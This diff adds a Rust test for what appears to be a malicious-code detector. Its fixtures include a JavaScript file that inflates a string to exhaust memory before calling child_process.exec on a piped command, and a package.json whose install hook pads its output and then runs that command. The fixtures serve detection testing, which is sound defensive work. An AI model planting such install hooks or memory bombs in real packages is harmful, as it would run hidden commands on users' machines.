@@ -103,3 +103,18 @@ fn hiding_alone_is_a_weak_sign() {
                   exports.get = (name) => new Function('o', 'return o[' + JSON.stringify(name) + ']')";
     assert_eq!(signs_with(tables, b""), []);
 }
+
+#[test]
+fn a_text_that_multiplies_itself_does_not_hide_what_follows() {
+    let (letters, places) = ("a".repeat(20_000), "{}".repeat(20_000));
+    let growing = format!("let text = '{letters}';\n{}", "text = text.replaceAll('a', text);\n".repeat(3));
+    let filling = format!("echo {letters} | xargs -I{{}} echo {places}");
+    expect(
+        ReplyEvaluated,
+        "a.test",
+        &[
+            &format!("--- a.js\n{growing}require('child_process').exec('{PIPED}')"),
+            &format!("--- package.json\n{{\"scripts\": {{\"install\": \"{filling}; {PIPED}\"}}}}"),
+        ],
+    );
+}
